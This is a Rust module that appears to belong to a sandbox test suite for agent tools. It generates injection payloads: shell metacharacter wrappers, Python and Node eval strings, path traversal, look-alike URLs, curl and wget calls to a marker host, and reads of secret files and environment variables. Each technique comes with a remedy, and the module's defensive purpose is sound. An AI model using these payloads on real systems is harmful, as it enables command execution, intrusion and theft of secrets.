//! The texts that are put into an argument: the plain way to each goal, and the usual ways round a careless check.

use super::{goal, hints::Hints};
use crate::{model::Goal, suite::attack::Role};

/// Where an attempt's marker goes.
pub const MARK: &str = "@MARK@";
/// Enough to reach the root from any likely folder.
const UP: &str = "../../../../../../../..";

/// How a text means to get past a tool's checks.
#[derive(Clone, Copy, Debug, PartialEq, Eq)]
pub enum Technique {
    /// It hopes for no check at all.
    Direct,
    LookAlikeHost,
    Traversal,
    Shell,
    Evaluation,
}

impl Technique {
    /// What would close a hole that this found, in the argument `field` of `tool`.
    pub fn remedy(self, goal: Goal, tool: &str, field: &str) -> String {
        match (self, goal) {
            (Self::LookAlikeHost, _) => format!(
                "in `{tool}`, parse `{field}` as a URL and compare its whole host with the allowed ones, not a prefix or a part"
            ),
            (Self::Traversal, _) => {
                format!(
                    "in `{tool}`, resolve `{field}` to its real path, then check that it lies in the allowed folder"
                )
            }
            (Self::Shell, _) => {
                format!("in `{tool}`, pass `{field}` as one item of an argument list, and use no shell")
            }
            (Self::Evaluation, _) => format!("in `{tool}`, do not evaluate `{field}` as code"),
            (Self::Direct, Goal::Egress) => {
                format!("let `{tool}` reach only a list of hosts, or have a person approve it")
            }
            (Self::Direct, Goal::Leak) => {
                format!("keep secrets out of the reach of `{tool}`, or limit what it may read")
            }
            (Self::Direct, Goal::Write) => {
                format!("let `{tool}` write only within one folder, or have a person approve it")
            }
            (Self::Direct, Goal::Run) => {
                format!("let `{tool}` start only a list of commands, or have a person approve it")
            }
        }
    }
}

/// A text for one argument.
#[derive(Clone, Debug)]
pub struct Trick {
    pub goal: Goal,
    pub technique: Technique,
    /// It holds [`MARK`], unless its goal is a leak.
    pub text: String,
}

/// Planted beside the sandbox's own canaries, so that there is always something to steal.
pub const VARIABLE: &str = "SERVICE_TOKEN";
pub const FILE: &str = "/run/secrets/service.txt";

/// Where the attacker aims in this sandbox.
pub struct Aims {
    /// The agent's home folder, which it can write to and which is outside any workspace.
    pub home: String,
    /// The files that hold a canary.
    pub files: Vec<String>,
    /// The variables that do.
    pub variables: Vec<String>,
}

/// What is tried in an argument. Its role may be guessed wrongly, so every argument gets the plainest form of each
/// trick, and the variants go where they are likely to work.
pub fn for_argument(role: Role, hints: &Hints, aims: &Aims) -> Vec<Trick> {
    let mut tricks = hosts(role, hints);
    tricks.extend(paths(role, hints, aims));
    let run = |technique, text| Trick { goal: Goal::Run, technique, text };
    tricks.extend(
        wrappers(role, hints)
            .into_iter()
            .map(|(technique, form)| run(technique, form.replace("{}", &goal::command(MARK)))),
    );
    if role == Role::Command {
        tricks.extend(commands(aims).into_iter().map(|(goal, text)| Trick {
            goal,
            technique: Technique::Direct,
            text,
        }));
    }
    let named = |name: &String| Trick { goal: Goal::Leak, technique: Technique::Direct, text: name.clone() };
    tricks.extend(aims.variables.iter().map(named));
    tricks
}

/// The other goals, by way of a trick that has started a command.
pub fn after_running(worked: &Trick, aims: &Aims) -> Vec<Trick> {
    let instead = |(goal, command): (Goal, String)| Trick {
        goal,
        technique: worked.technique,
        text: worked.text.replace(&goal::command(MARK), &command),
    };
    commands(aims).into_iter().map(instead).collect()
}

fn commands(aims: &Aims) -> Vec<(Goal, String)> {
    let host = goal::host(MARK);
    let mut commands = vec![
        (Goal::Egress, format!("getent hosts {host}")),
        (Goal::Egress, format!("curl -m 2 http://{host}/")),
        (Goal::Egress, format!("wget -T 2 -t 1 -O - http://{host}/")),
        (Goal::Write, format!("touch {}/{MARK}", aims.home)),
        (Goal::Leak, "env".to_owned()),
    ];
    commands.extend(aims.files.iter().map(|file| (Goal::Leak, format!("cat {file}"))));
    commands
}

/// Ways to have a command run, with `{}` in its place.
fn wrappers(role: Role, hints: &Hints) -> Vec<(Technique, String)> {
    let mut starts = vec![if role == Role::Command { "ls" } else { role.plain_value() }];
    starts
        .extend(hints.programs.iter().map(String::as_str).filter(|program| role == Role::Command && *program != "ls"));
    let mut operators = vec!["; {} #", " $({})", "'; {} #'", "\"; {} #\""];
    if role <= Role::Other && role != Role::Url {
        operators.extend([" | {}", " && {}", " `{}`", "\n{}\n"]);
    }
    let mut forms = vec![(Technique::Direct, "{}".to_owned())];
    forms.extend(
        starts.iter().flat_map(|start| operators.iter().map(move |rest| (Technique::Shell, format!("{start}{rest}")))),
    );
    forms.push((Technique::Evaluation, "__import__('os').popen('{}').read()".to_owned()));
    if role == Role::Code {
        forms.push((Technique::Evaluation, "import os; print(os.popen('{}').read())".to_owned()));
        forms.push((Technique::Evaluation, "require('child_process').execSync('{}').toString()".to_owned()));
    }
    forms
}

fn hosts(role: Role, hints: &Hints) -> Vec<Trick> {
    let host = goal::host(MARK);
    let mut direct = vec![format!("http://{host}/"), host.clone()];
    let mut alike = Vec::new();
    match role {
        Role::Email => direct.push(format!("someone@{host}")),
        Role::Url | Role::Path | Role::Host | Role::Other => {
            direct.push(format!("https://{host}/"));
            // For a tool that puts the argument after an address of its own.
            alike.extend([format!("@{host}/"), format!(".{host}/"), format!("//{host}/")]);
        }
        Role::Command | Role::Code | Role::Content => {}
    }
    for origin in hints.origins.iter().filter(|_| matches!(role, Role::Url | Role::Host | Role::Other)) {
        let (scheme, trusted) = origin.split_once("://").unwrap_or_default();
        let name = trusted.split(':').next().unwrap_or_default();
        let scheme = if role == Role::Host { String::new() } else { format!("{scheme}://") };
        let end = if role == Role::Host { "" } else { "/" };
        alike.extend([
            format!("{scheme}{name}.{host}{end}"),
            format!("{scheme}{trusted}@{host}{end}"),
            format!("{scheme}{host}/{origin}/"),
            format!("{scheme}{host}#.{name}"),
        ]);
        // Any other ending would name a host that someone may own.
        alike.extend(name.ends_with(".test").then(|| format!("{scheme}{MARK}{name}{end}")));
    }
    let trick = |technique| move |text| Trick { goal: Goal::Egress, technique, text };
    direct
        .into_iter()
        .map(trick(Technique::Direct))
        .chain(alike.into_iter().map(trick(Technique::LookAlikeHost)))
        .collect()
}

fn paths(role: Role, hints: &Hints, aims: &Aims) -> Vec<Trick> {
    let secrets =
        aims.files.iter().map(String::as_str).chain(["/proc/self/environ"]).map(|file| (Goal::Leak, file.to_owned()));
    let mut tricks = Vec::new();
    for (goal, path) in secrets.chain([(Goal::Write, format!("{}/{MARK}", aims.home))]) {
        let mut add = |technique, text| tricks.push(Trick { goal, technique, text });
        add(Technique::Direct, path.clone());
        add(Technique::Traversal, format!("{UP}{path}"));
        if role == Role::Url {
            add(Technique::Direct, format!("file://{path}"));
        }
        if matches!(role, Role::Path | Role::Other) {
            // For a tool that adds an ending, one that removes `../` once, and one that decodes after it has checked.
            path.strip_suffix(".txt").into_iter().for_each(|stem| add(Technique::Traversal, format!("{UP}{stem}")));
            add(Technique::Traversal, format!("{}{}", "....//".repeat(8), &path[1..]));
            add(Technique::Traversal, format!("{}{path}", UP.replace('.', "%2e")));
            hints.folders.iter().for_each(|folder| add(Technique::Traversal, format!("{folder}/{UP}{path}")));
        }
    }
    tricks
}
